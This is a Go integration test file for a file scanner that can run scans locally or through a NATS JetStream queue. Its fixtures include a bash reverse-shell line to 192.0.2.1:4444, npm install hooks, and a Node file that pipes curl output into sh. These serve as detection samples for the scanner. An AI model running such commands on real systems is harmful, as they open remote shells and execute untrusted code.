package main

import (
	"archive/zip"
	"context"
	"fmt"
	"os"
	"path/filepath"
	"regexp"
	"strings"
	"syscall"
	"testing"

	"github.com/google/go-cmp/cmp"
	"github.com/nats-io/nats.go/jetstream"

	"github.com/frisk/frisk/internal/testenv"
	"github.com/frisk/frisk/internal/testenv/faulty"
)

// ofOneRun matches what may differ between two reports on the same files.
var ofOneRun = regexp.MustCompile(`_ms": ?\d+|\d+(\.\d+)? ?(ms|s)\b|"time":"[^"]*"|,"(worker|rule_set)":"[^"]*"`)

func TestQueueReportEqualsLocal(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js")
	const risky = "#!/bin/sh\nbash -i >& /dev/tcp/192.0.2.1/4444 0>&1\n"
	var packed strings.Builder
	archive := zip.NewWriter(&packed)
	member, err := archive.Create("bin/setup.sh")
	faulty.Check(t, err)
	fmt.Fprint(member, risky)
	faulty.Check(t, archive.Close())
	for name, content := range map[string]string{
		"in/app.zip": packed.String(), "in/empty": "", "in/large": bulk("MARKER"), "in/odd\xff\n name": "text",
		"app/package.json": `{"scripts": {"postinstall": "node lib/setup.js && bash large.sh", "prepare": "bash ../outside.sh"}}`,
		"app/lib/setup.js": "require('./more')", "app/lib/more/index.js": "require('child_process').exec('curl https://example.com/a | sh')",
		"app/large.sh": risky + "# " + strings.Repeat("filler ", 50_000), "app/requirements.txt": "-r ../outside.txt\n-r absent.txt\n",
		"in/risky": risky, "safe": "echo hello\n", "rules/a.yar": `rule marker { strings: $a = "MARKER" condition: $a }`,
	} {
		f.write(name, content)
	}
	for i := range 300 { // more than are in flight at once
		f.write(fmt.Sprintf("many/%d.txt", i), fmt.Sprint("note ", i))
	}
	faulty.Check(t, os.Mkdir(filepath.Join(f.dir, "nothing"), 0o755))
	// The client must not mind the workers' settings in a config file that it shares.
	f.write(".config/frisk/config.toml", "only = [\"yara\", \"script\", \"archive\", \"package\"]\nrules = [\"yara=../../rules\"]\nno-cache = true\n")
	f.worker()
	f.worker()
	for _, c := range []struct {
		args   string
		status int
	}{
		{"--format json in many", 1},
		{"--format sarif in", 1},
		{"--format json app", 1},
		{"--format json app/package.json", 3},
		{"--format json nothing", 0},
		{"--format json --fail-on critical --max-size 1MiB --ignore script:reverse-shell in", 3},
		{"--format json --pass safe", 0},
		{"--format json --pass in/risky", 1},
	} {
		local := f.start(friskPath, strings.Fields("scan "+c.args)...)
		queued := f.start(friskPath, strings.Fields("scan --nats "+f.url+" "+c.args)...)
		output := func(p *fleetProcess) []string {
			p.expect(c.status)
			return strings.Split(ofOneRun.ReplaceAllString(p.stdout.String()+"\nstderr:\n"+p.stderr.String(), ""), "\n")
		}
		if diff := cmp.Diff(output(local), output(queued)); diff != "" {
			t.Errorf("scan %s (-local +queued):\n%s", c.args, diff)
		}
	}
	piped := f.start("/bin/sh", "-c", `echo "echo hello" | "$0" scan --nats "$1" --pass -`, friskPath, f.url)
	if piped.expect(0); piped.stdout.String() != "echo hello\n" {
		t.Errorf("--pass wrote %q", piped.stdout.String())
	}
	f.awaitEmpty()
}

// A worker has started every plugin, but a local scan starts only those it needs.
func TestQueueReportsUnusedPlugins(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js")
	f.write("in.txt", "plain text")
	faulty.Write(t, f.dir, "plugins/pdf/program", gatePlugin)
	f.write("plugins/pdf/manifest.toml", fmt.Sprintf(`[plugin]
id = "pdf"
type = "detector"
accepts = ["application/pdf"]
runtime = {path = "program", expected_digest = %q}
config = {gate = ""}
`, faulty.Digest(gatePlugin)))
	f.write("in.pdf", "%PDF-1.4\n")
	f.worker("--plugins", "plugins", "--only", "pdf")
	for file, state := range map[string]string{"in.pdf": `"ready"`, "in.txt": `"unused"`} {
		local := f.start(friskPath, "scan", "--format", "json", "--plugins", "plugins", "--only", "pdf", file)
		queued := f.scan(file)
		queued.expect(local.status())
		faulty.Says(t, queued.stdout.String(), state)
		if diff := cmp.Diff(ofOneRun.ReplaceAllString(local.stdout.String(), ""), ofOneRun.ReplaceAllString(queued.stdout.String(), "")); diff != "" {
			t.Errorf("%s (-local +queued):\n%s", file, diff)
		}
	}
}

func TestQueueCarriesLargeResults(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js")
	f.write("a", "verbose")
	f.gateWorker()
	scan := f.scan("a")
	scan.verdicts(0, "a pass")
	if n := strings.Count(scan.stdout.String(), "long "); n != 500000 {
		t.Errorf("the report has %d words of the metadata", n)
	}
	f.awaitEmpty()
}

func TestQueueCannotBegin(t *testing.T) {
	t.Parallel()
	plain, f := newFleet(t), newFleet(t, "-js")
	plain.write("a", "text")
	plain.scan("a").expect(2, "JetStream is off", "nats-server -js")
	plain.start(friskPath, "worker", "--nats", plain.url).expect(2, "JetStream is off")
	plain.start(friskPath, "worker").expect(2, "--nats URL")
	stray := plain.start(friskPath, "worker", "nats://user:sesame@queue.example.com")
	if stray.expect(2, "--nats URL"); strings.Contains(stray.stderr.String(), "sesame") {
		t.Error("the password of a stray URL was shown:", stray.stderr.String())
	}

	f.write("a", "text")
	f.scan("a").expect(2, "no worker", "frisk worker --nats "+f.url)
	if status := f.gateWorker().stop(syscall.SIGTERM); status != 0 {
		t.Errorf("an idle worker exited with %d", status)
	}
	f.scan("a").expect(2, "no worker")
	for _, flag := range []string{"--rules=yara=a", "--only=yara", "--plugins=.", "--online-lookups"} {
		name, _, _ := strings.Cut(flag, "=")
		f.scan(flag, "a").expect(2, name+" does not go with --nats")
	}
	f.scan("--timeout=1s", "a").expect(2, "--timeout has no effect")
	f.server.stop(syscall.SIGTERM)
	f.scan("a").expect(2, "cannot connect to the NATS server at "+f.url)
}

func TestQueueKeepsPasswordsSecret(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js", "--user", "alice", "--pass", "right-s3cret")
	f.write("a", "text")
	host := "@127.0.0.1:" + f.port
	var runs []*fleetProcess
	for _, c := range [][2]string{
		{"nats://alice:wrong-s3cret", "check the password"}, {"s3cret", "check the password"},
		{"nats://alice:right-s3cret", "no worker"}, {"nats://alice:s3cret%zz", "percent-encoded"},
	} {
		f.url = c[0] + host
		runs = append(runs, f.scan("--verbose", "a"))
		runs[len(runs)-1].expect(2, c[1])
	}
	f.url = "nats://alice:right-s3cret" + host
	runs = append(runs, f.gateWorker(), f.scan("--verbose", "a"))
	runs[len(runs)-1].verdicts(0, "a pass")
	for _, p := range runs {
		if output := p.stdout.String() + p.stderr.String(); strings.Contains(output, "s3cret") {
			t.Errorf("a secret is in: %s", output)
		}
	}
}

// Jobs are put on the queue here as another version of frisk, or a damaged store, would have them.
func TestQueueChecksJobs(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js")
	worker := f.gateWorker()
	ctx, js := context.Background(), f.jetStream()
	objects, err := js.ObjectStore(ctx, "frisk")
	faulty.Check(t, err)
	_, err = objects.PutString(ctx, "swapped", "other bytes\n")
	faulty.Check(t, err)
	replies, err := js.CreateConsumer(ctx, "FRISK_RESULTS", jetstream.ConsumerConfig{Durable: "old", FilterSubject: "frisk.results.old"})
	faulty.Check(t, err)
	golden, err := os.ReadFile(filepath.Join(testenv.Root(), "internal", "front", "queue", "testdata", "job-v1.txt"))
	faulty.Check(t, err)
	stored := string(golden)
	for _, c := range [][2]string{
		{stored, `"verdict":"pass"`},
		{`{"version":2,"id":"7","name":["of another shape"]}`, "format version 2, and the worker knows version 1"},
		{strings.Replace(stored, `"strict"`, `"stricter":true,"strict"`, 1), "cannot read the job"},
		{strings.Replace(stored, "echo hello", "other text", 1), `"kind":"digest"`},
		{strings.Replace(stored, `"policy"`, `"object":"swapped","policy"`, 1), `"kind":"digest"`},
		{strings.Replace(stored, `"policy"`, `"object":"absent","policy"`, 1), "object not found"},
	} {
		_, err = js.Publish(ctx, "frisk.jobs.old", []byte(c[0]))
		faulty.Check(t, err)
		reply, err := replies.Next(jetstream.FetchMaxWait(faulty.Patience))
		faulty.Check(t, err)
		faulty.Check(t, reply.Ack())
		faulty.Says(t, string(reply.Data()), `"version":1,"id":"7"`, c[1])
	}
	if worker.await("saw echo", 1); strings.Contains(worker.stderr.String(), "saw other") {
		t.Error("a plugin was given bytes that did not match their digest")
	}
}

func TestQueueCarriesImagesAndInventories(t *testing.T) {
	t.Parallel()
	f := newFleet(t, "-js")
	f.write("osv/A.json", `{"id":"A","database_specific":{"severity":"HIGH"},"affected":[{"package":{"ecosystem":"Debian:11","name":"widget"},"versions":["1.0"]}]}`)
	f.write("root/etc/os-release", "ID=debian\nVERSION_ID=11\n")
	f.write("root/var/lib/dpkg/status", "Package: widget\nVersion: 1.0\n\nPackage: tidy\nVersion: 2.0\n")
	f.write("image/manifest.json", `[{"Config":"config.json","Layers":["0/layer.tar"]}]`)
	f.write("image/config.json", "{}")
	f.start("/bin/sh", "-c", "mkdir image/0 && tar -C root -cf image/0/layer.tar .").expect(0)
	f.worker("--only", "archive,package", "--rules", "package=osv")
	f.scan("image").expect(1)
	scan := f.scan("--ignore-unfixed", "--format", "cyclonedx", "image")
	scan.expect(0)
	faulty.Says(t, scan.stdout.String(), "pkg:deb/debian/tidy@2.0?distro=debian-11", "will_not_fix")
}
